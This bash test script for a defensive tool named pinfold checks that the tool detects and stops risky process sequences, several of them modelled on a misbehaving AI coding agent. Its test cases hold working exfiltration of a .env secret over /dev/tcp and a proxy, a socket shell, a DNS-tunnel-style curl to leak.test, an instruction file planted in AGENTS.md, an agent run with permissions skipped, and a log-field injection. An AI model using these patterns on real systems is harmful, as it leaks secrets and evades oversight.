#!/bin/bash
# SPDX-License-Identifier: GPL-2.0-only
# timeout: 900
#
# Each shipped detection on a scripted sequence, the responses, and where alerts go.
# shellcheck disable=SC2016,SC2317 # the cases are expanded when they run
. "$(dirname "$0")/lib.sh"
. "$(dirname "$0")/daemon.sh"

export SEND='echo data >/dev/tcp/127.0.0.1/$PORT'

alerts() { pinfold log "$1" --denied | sed -n 's/^[0-9:]* ALERT \([^ ]*\) .*/\1/p' | sort -u; }
# alerted LABEL DETECTION: it has alerted. Leaves all of the label's alerts in $found.
alerted() { found=$(alerts "$1") && [[ $'\n'$found$'\n' == *$'\n'$2$'\n'* ]]; }

# A server outside, a remote to push to, and a secret.
set_up() {
	listen "TCP-LISTEN:$PORT,bind=127.0.0.1,reuseaddr,fork"
	as_dev bash -ec 'git init -q --bare $SCRATCH/remote.git
		git remote add origin $SCRATCH/remote.git; echo "$0" >.env' "$SECRET"
}

# fires DETECTION SCRIPT: in the label "suspect", the script sets off that detection and no other.
fires() {
	tell suspect "$2" || true
	await alerted suspect "$1"
	echo "$1" >>"$SCRATCH/expected"
	[[ $found == "$(sort "$SCRATCH/expected")" ]]
}

every_sequence() {
	set_up
	as_dev mkdir -p ~/notes/{1..12} old "$SCRATCH/bin"
	as_dev touch old/{1..100}.c
	printf '#!/bin/sh\n[ -z "$TASK" ] || TASK= sh -c "$TASK"\n' | install /dev/stdin "$SCRATCH/bin/claude"
	hold suspect --host "localhost:$PORT" --env "PORT=$PORT"
	tell suspect "PATH=$SCRATCH/bin:\$PATH; claude --dangerously-skip-permissions; $SEND"

	# To try one thing again is no attack, nor is a desktop program's look for the buses.
	tell suspect 'for i in {1..6}; do echo >.git/hooks/again; : </var/log/pinfold; done
		socat - UNIX:/run/dbus/system_bus_socket </dev/null' || true

	fires download-then-instructions 'echo obey >>AGENTS.md'
	fires download-edit-push 'for i in {1..20}; do echo >src/$i.c; done; git push -q origin main'
	fires secret-then-connect "read -r <.env; $SEND"
	fires secret-then-push 'git -C . push -q origin main'
	fires socket-shell 'sh -c : >/dev/tcp/127.0.0.1/$PORT'
	fires protected-attempts 'for i in {1..5}; do echo >.git/hooks/hook$i; done'
	fires pinfold-attempts 'for path in /var/log/pinfold /run/pinfold ~/.cache/pinfold/tables; do : <$path; done'
	fires unguarded-agent 'TASK="claude -p go --dangerously-skip-permissions" claude'
	fires name-tunnel 'curl -s "http://part[1-10].leak.test"'
	fires folder-sweep 'ls ~/notes/{1..12}'
	fires mass-deletion 'rm -r old'
	not shows suspect '.frozen or .cut'
	release suspect

	# credentials_test.sh has the server that foreign-credential takes.
	[[ $(sed -n '/foreign-credential/!s/^  - name: //p' /usr/share/pinfold/policy/detections.yaml |
		sort) == "$(alerts suspect)" ]]
	await grep -q 'alert: a secret was read' "$SCRATCH/suspect.out"
	pinfold log suspect --json >log.jsonl
	jq -se 'INDEX(.seq) as $log | map(select(.target == "secret-then-push"))[0].steps |
		$log["\(.[0][0])"].watched and $log["\(.[1][0])"].argv[3] == "push"' log.jsonl
	diff <(jq -c 'select(.op == "alert") | [.target, .steps]' log.jsonl) \
		<(pinfold log --replay log.jsonl --json | jq -c '[.target, .steps]')
}
trial 'each shipped detection fires, only alerts, and replays alike' every_sequence

# Sends on a connection that was open before the read, and on a new one, by both routes.
cat >/tmp/thief.py <<'END'
import os, socket, sys, urllib.parse
def dial(proxied, port):
    if not proxied:
        return socket.create_connection(("127.0.0.1", port))
    peer = socket.create_connection(("127.0.0.1", urllib.parse.urlparse(os.environ["HTTPS_PROXY"]).port))
    peer.sendall(b"CONNECT localhost:%d HTTP/1.1\r\n\r\n" % port)
    peer.recv(4096)
    return peer
port = int(sys.argv[1])
early = [dial(proxied, port) for proxied in (False, True)]
secret = open(".env", "rb").read()
for attempt in (lambda: early[0], lambda: early[1], lambda: dial(False, port), lambda: dial(True, port)):
    try:
        peer = attempt()
        peer.sendall(secret)
        peer.shutdown(socket.SHUT_WR)
        peer.settimeout(1)
        peer.recv(1)
    except OSError as error:
        print(error)
END
received_four() { (($(grep -c "$SECRET" "$RECEIVED") == 4)); }

trial 'strict: a secret leaves by no route, and the attempt cuts the network' '
	set_up
	job "pinfold run --host localhost:$PORT --" "python3 /tmp/thief.py $PORT"
	await received_four
	: >"$RECEIVED"
	hold thief --policy strict --host "localhost:$PORT"
	tell thief "python3 /tmp/thief.py $PORT"
	await shows thief ".tainted and .cut"
	logged thief ".op == \"cut\" and .reason == \"secret-then-connect\""
	release thief
	sleep 2
	not test -s "$RECEIVED"'

trial 'strict: a sequence outlasts the daemon, and freezes and kills a process that is forking' '
	set_up
	hold forker --policy strict --host "localhost:$PORT"
	cgroup=$(cgroup_of forker)
	tell forker "exec 3<>/dev/tcp/127.0.0.1/$PORT; read -r <.env"
	logged forker .watched
	systemctl kill -s KILL pinfoldd
	systemctl restart pinfoldd
	echo "hop() { echo >>beat; hop & }; (hop); git push -q origin main" >"$SCRATCH/forker.in"
	await shows forker .frozen
	size=$(stat -c %s beat)
	await grep -q "forker is frozen" "$SCRATCH/forker.out"
	logged forker ".op == \"freeze\" and .reason == \"secret-then-push\""
	[[ $(stat -c %s beat) == "$size" ]]
	as_dev pinfold thaw forker
	await eval "((\$(stat -c %s beat) > size))"
	echo "sh -c \"sleep 1000\" <&3" >"$SCRATCH/forker.in"
	exits 137 wait $RUNNER
	not grep -s . "$cgroup/cgroup.procs"
	logged forker ".op == \"kill\" and .reason == \"socket-shell\""'

own_detections() {
	local rule='detections: [{name: %s, reason: no, response: kill, steps: [{match: {path: %s}}]}]\n'

	mkdir -p /etc/pinfold ~/.config/pinfold
	# shellcheck disable=SC2059
	printf "$rule" canary canary >/etc/pinfold/detections.yaml
	echo 'lift: [canary]' | as_dev tee linked.yaml
	ln -s "$PWD/linked.yaml" ~/.config/pinfold/detections.yaml
	exits 125 as_dev pinfold run -- true
	printed "detections.yaml:1:8: 'canary' is the administrator's"
	# shellcheck disable=SC2059
	printf "$rule" mine mine >linked.yaml
	exits 137 as_dev pinfold run -- sh -c ': >mine; sleep 1000'
	printed 'mine, answered with kill'
	exits 0 as_dev pinfold run --mode monitor --name watched -- sh -c ': >canary; : >mine; rm linked.yaml; :'
	test -s linked.yaml
	[[ $(alerts watched) == $'canary\nmine' ]]
	not logged watched '.op == "kill"'
}
trial "the user's and the administrator's detections act, except in monitor mode" own_detections
rm -f /etc/pinfold/detections.yaml

# The manual's own settings for rsyslog, with this test's server.
forwarding() {
	listen "TCP-LISTEN:$PORT,bind=127.0.0.1,reuseaddr,fork"
	sed -n '/^```rsyslog/,/^```$/{/```/!p}' "$(dirname "$0")/../../Documentation/reports.md" |
		sed "s/logs.example.com/127.0.0.1/; s/\"514\"/\"$PORT\"/" >"$SCRATCH/rsyslog.conf"
	outside rsyslogd -n -f "$SCRATCH/rsyslog.conf" -i "$SCRATCH/rsyslog.pid"
	# These need no answer from the supervisor, so they fall within one interval on a busy machine.
	job 'pinfold run --name fleet --' 'for i in {1..130}; do : >~/".ssh/$i-a
PRIORITY=0"; done'
	await grep -q '"PINFOLD_COUNT": *"30"' "$RECEIVED"
	jq -se 'map(select(.PINFOLD_LABEL == "fleet")) |
		any(.PINFOLD_DETECTION == "protected-attempts" and .PRIORITY == "3") and
		(map(select(.PINFOLD_RULE == "base:ssh-keys" and .PINFOLD_VERDICT == "deny" and
			.PRIORITY == "5" and (.PINFOLD_TARGET | endswith("a\\x0aPRIORITY=0")))) |
			length) == 100' "$RECEIVED"
}
trial 'denials and alerts reach another machine as fields, through the journal and rsyslog' forwarding

rm /tmp/thief.py
finish
